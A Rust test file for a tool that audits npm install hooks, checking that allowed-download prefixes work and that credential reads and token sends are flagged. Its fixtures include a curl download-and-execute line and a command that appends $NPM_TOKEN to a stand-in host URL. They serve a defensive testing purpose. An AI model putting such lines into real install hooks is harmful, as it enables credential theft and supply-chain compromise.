//! Downloads that a hook needs.

use serde_json::json;

use crate::support::Lab;
use crate::support::registry::Package;

const PREFIX: &str = "https://releases.example.test/tool/v1/";

fn downloading(command: &str) -> Lab {
    let package = Package::running("prebuilt", "sh install").file("install", command.replace("PREFIX", PREFIX));
    Lab::npm(&[&package], json!({}))
}

#[test]
#[ignore = "needs Node and curl"]
fn a_blocked_download_comes_with_the_line_that_lets_it_through() {
    let lab = downloading("curl -sf -H 'X-Own: 1' -o tool PREFIXlinux && chmod +x tool && ./tool");
    let review = lab.review();
    let line = format!("downloads = [{{ prefix = \"{PREFIX}\" }}]");
    assert!(review.expect(0, &["run/network-attempt prebuilt"], &[]).stdout.contains(&line), "{}", review.stdout);

    lab.list_download(PREFIX, "linux", "#!/bin/sh\n")
        .review()
        .expect(0, &["run/allowed-download prebuilt"], &[])
        .expect_hooks_passed();
    let asked = lab.registry.server.requests();
    assert!(
        asked.iter().any(|one| one.target == "/downloads/linux")
            && asked.iter().all(|one| one.header("x-own").is_none())
    );

    let review = lab.list_download(PREFIX, "linux", &format!("#!/bin/sh\n{}\n", crate::support::THEFT)).review();
    review.expect(1, &["run/credential-read prebuilt", "run/allowed-download prebuilt"], &[]);
}

#[test]
#[ignore = "needs Node and curl"]
fn a_listed_prefix_carries_nothing_out_and_serves_no_tests() {
    let lab = downloading("curl -s PREFIX$NPM_TOKEN; curl -s PREFIXlinux?a=1; curl -s -d a PREFIXlinux");
    lab.list_download(PREFIX, "linux", "").review().expect(1, &["run/credential-sent prebuilt"], &[]);
    assert_eq!(lab.registry.count("downloads"), 0);

    let lab = Lab::npm(&[], json!({ "scripts": { "test": format!("curl -s {PREFIX}linux") } }));
    lab.list_download(PREFIX, "linux", "").review().expect(0, &["run/network-in-tests -"], &[]);
    assert_eq!(lab.registry.count("downloads"), 0);
}
